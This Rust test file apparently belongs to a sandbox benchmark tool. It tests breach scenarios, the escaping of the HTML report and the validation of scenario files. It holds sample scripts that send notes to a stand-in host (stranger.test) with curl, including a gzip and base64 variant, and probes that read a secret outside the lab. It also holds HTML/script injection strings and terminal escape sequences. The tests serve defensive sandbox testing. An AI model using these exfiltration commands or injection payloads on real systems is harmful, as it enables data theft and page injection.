//! Scenarios of a user's own: how they are judged, and what a broken one gets.

use super::Bench;
use crate::support::{Lab, needs_network};

const COMMON: &str = "tries = 'It'\nfamily = 'own'\nreference = 'CWE-200'\nintent = 'offline'\n";

pub fn add(lab: &Lab, name: &str, rest: &str, script: &str) {
    lab.write(format!("own/{name}/scenario.toml"), format!("{COMMON}{rest}\n")).unwrap();
    lab.write(format!("own/{name}/script.sh"), script).unwrap();
}

#[test]
fn only_the_effect_decides_and_only_after_a_control() {
    needs_network!();
    let lab = Lab::new().file("../real-secret", "kept");
    let (leak, change) = ("plant = ['./notes']\nbreach.reaches = 'stranger'", "breach.changed = ['~/x']");
    add(&lab, "boasts", leak, "echo breached; cat notes; curl -d nothing https://stranger.test");
    add(&lab, "denies", change, "touch $HOST_HOME/x; echo held; exit 1");
    add(&lab, "encodes", leak, "gzip <notes | base64 | curl --data-binary @- https://stranger.test");
    add(&lab, "hangs", &format!("{change}\nseconds = 1"), "sleep 600");
    add(&lab, "floods", change, "head -c 50M /dev/zero; touch $HOST_HOME/x");
    add(&lab, "lacks", &format!("{change}\nneeds = ['no-such-tool']"), "touch $HOST_HOME/x");
    add(&lab, "unprepared", &format!("{change}\nbefore = 'cat nothing'"), "touch $HOST_HOME/x");
    let real = lab.home().join("real-secret");
    let reaches_out = format!(
        "cat {0} || kill -0 {1} || ip route get 192.0.2.1 || exit; touch $HOST_HOME/x",
        real.display(),
        std::process::id()
    );
    add(&lab, "reaches-out", change, &reaches_out);
    lab.write("own/windows/scenario.toml", format!("\u{feff}{COMMON}{change}\n").replace('\n', "\r\n"))
        .unwrap();
    lab.write("own/windows/script.sh", "\u{feff}cd $HOST_HOME\r\ntouch x\r\n").unwrap();

    let bench = Bench::of(&lab, "run --sandbox none --sandbox aee --scenarios own --only own");
    for name in ["denies", "encodes", "floods", "windows"] {
        bench.has("none", name, "breached", "").has("aee", name, "held", "");
    }
    bench.has("none", "encodes", "breached", "compressed");
    for sandbox in ["none", "aee"] {
        bench.has(sandbox, "boasts", "not_run", "no effect").has(
            sandbox,
            "reaches-out",
            "not_run",
            "no effect",
        );
        bench.has(sandbox, "hangs", "not_run", "did not end in 1 s").has(
            sandbox,
            "lacks",
            "not_run",
            "no-such-tool",
        );
        bench.has(sandbox, "unprepared", "not_run", "cat: nothing");
    }
}

#[test]
fn text_from_a_scenario_or_a_sandbox_stays_text() {
    needs_network!();
    let (lab, markup) = (Lab::new(), r#"</pre>"'><script src=x>"#);
    let fields = format!(
        "tries = '''{markup}'''\nfamily = \"<img src=x>\\u001b[2J\"\nintent = 'offline'\ndone.check = 'cat said; false'"
    );
    lab.write("own/<b onclick=x>/scenario.toml", fields).unwrap();
    lab.write("own/<b onclick=x>/script.sh", format!("tee said <<'END'\n{markup}\x1b]52;c;x\x07\nEND"))
        .unwrap();
    let bench = Bench::of(&lab, "run --plug '<iframe>=env' --scenarios own --only '<b onclick=x>,ssh-key'");
    let page = lab.read("results.html");
    for tag in ["<script", "<img", "<b onclick", "<iframe", "href=\"http", "url("] {
        assert!(!page.contains(tag), "{tag}");
    }
    assert!(
        page.contains("&lt;script src=x&gt;") && page.contains("&lt;iframe&gt;") && page.contains("<svg")
    );
    assert!(
        bench.run.stdout.contains("<img src=x>") && !(bench.run.stdout + &bench.run.stderr).contains('\x1b')
    );
}

#[test]
fn a_broken_scenario_is_named_before_anything_runs() {
    let change = "breach.changed = ['~/x']";
    let cases = [
        (format!("{COMMON}breach.changed = ['~/x'"), "line 5"),
        (format!("{COMMON}{change}\nplants = []"), "unknown field `plants`"),
        (COMMON.to_owned(), "either `breach`"),
        (format!("{COMMON}{change}\ndone.check = 'true'"), "either `breach`"),
        (format!("{COMMON}breach.reaches = 'nobody'"), "parties are: stranger"),
        (format!("{COMMON}breach.changed = ['/etc/passwd']"), "not in the lab"),
        (format!("{COMMON}{change}\nplant = ['~/../../etc/x']"), "not in the lab"),
        (format!("{COMMON}{change}\nrequests = ['raed \"./x\"']"), "raed"),
        (COMMON.replace("offline", "ofline") + change, "there are agents, brief"),
        (COMMON.replace("CWE-200", "bad") + change, "`reference`"),
        (format!("{COMMON}{change}\n#{}", "x".repeat(30_000)), "larger than 24 KiB"),
        (format!("{COMMON}{change}").chars().flat_map(|c| [c, '\0']).collect(), "not UTF-8"),
    ];
    let lab = Lab::new().file("own/deep/one/script.sh", "true");
    let refused = |arguments: &str| {
        let run = lab.try_host(&format!("aee-bench run {arguments}"));
        run.exits(2).prints("");
        run
    };
    refused("--scenarios own").says("own/deep/one/scenario.toml: this file is missing");
    for (text, cause) in cases {
        lab.write("own/deep/one/scenario.toml", text).unwrap();
        refused("--scenarios own").says("own/deep/one/scenario.toml: ").says(cause);
    }
    refused("--scenarios nowhere").says("nowhere: No such file");
    refused("--only ssh-kye").says("did you mean ssh-key?");
    refused("--sandbox docker").says("there are none, aee");
    refused("--plug aee=env").says("is taken");
    refused("--json nowhere/results.json").says("nowhere/results.json: No such file");
}
